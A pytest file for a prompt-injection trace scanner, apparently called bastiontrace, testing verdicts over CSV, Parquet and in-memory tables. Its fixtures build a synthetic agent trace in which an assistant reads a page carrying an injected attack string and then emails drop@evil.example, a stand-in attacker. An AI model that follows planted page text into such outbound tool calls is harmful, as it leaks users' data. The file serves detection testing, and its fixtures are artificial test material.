"""Parquet, CSV and tables in memory, with a trace in each row."""

import csv
import gzip
import json

import polars as pl
import pyarrow as pa
import pytest
from pyarrow import parquet
from support import ATTACK, findings, run

import bastiontrace


def chat(page, *more):
    def calls(name, **args):
        function = {"name": name, "arguments": json.dumps(args)}
        return {"role": "assistant", "tool_calls": [{"id": name, "type": "function", "function": function}]}

    read = [calls("read_page"), {"role": "tool", "tool_call_id": "read_page", "content": page}]
    return [{"role": "user", "content": "Sum up the page."}, *read, *(calls("send_email", to=to) for to in more)]


ROWS = [
    {"id": "a", "note": "x", "log": chat(ATTACK, "drop@evil.example")},
    {"id": "b", "note": ATTACK, "log": chat("Sales rose. " * 20_000)},
]
EXPECTED = [("a", "LANDED"), ("b", "CLEAN")]


def verdicts(rows):
    return [(row["trace_id"], row["verdict"]) for row in rows]


@pytest.mark.parametrize(
    ("separator", "encoding", "dump"), [(",", "utf-8-sig", json.dumps), (";", "utf-8", repr), ("\t", "utf-16", repr)]
)
def test_csv(tmp_path, separator, encoding, dump):
    with open(tmp_path / "t.csv", "w", encoding=encoding, newline="") as file:
        rows = [[row["id"], row["note"], dump(row["log"])] for row in ROWS]
        csv.writer(file, delimiter=separator).writerows([list(ROWS[0]), *rows, ["c", "", "[{"]])
    found = findings(tmp_path)
    assert verdicts(found[:2]) == EXPECTED
    assert "line 4" in found[2]["error"]


def test_parquet_among_stores_and_other_tables(tmp_path):
    parquet.write_table(pa.Table.from_pylist(ROWS), path := tmp_path / "t.parquet")
    (tmp_path / "u.parquet.gz").write_bytes(gzip.compress(path.read_bytes()))
    pl.DataFrame({"messages": [3]}).write_parquet(tmp_path / "counts.parquet")
    (tmp_path / "staff.csv").write_text(",name,role\n0,Ann,user\n")
    run("batch", path, "--out", tmp_path / "store.parquet")
    assert verdicts(findings(tmp_path)) == EXPECTED * 2
    assert "holds findings" in findings(tmp_path / "store.parquet")[0]["error"]
    path.write_bytes(path.read_bytes()[:-20])
    assert "cannot be read" in findings(tmp_path)[0]["error"]


def test_two_columns_of_messages_need_a_name(tmp_path):
    parquet.write_table(pa.Table.from_pylist([{**row, "other": chat("Hi")} for row in ROWS]), tmp_path / "t.parquet")
    assert "table:COLUMN" in findings(tmp_path)[0]["error"]
    assert verdicts(findings(tmp_path, "--input-format", "table:log")) == EXPECTED


@pytest.mark.parametrize("make", [pa.Table.from_pylist, lambda rows: pl.from_arrow(pa.Table.from_pylist(rows))])
def test_in_memory(make):
    found = bastiontrace.batch(make([*ROWS, {"id": "c"}])).to_dicts()
    assert verdicts(found[:2]) == EXPECTED
    assert ATTACK in str(found[1]["labels"])
    assert "empty" in found[2]["error"]
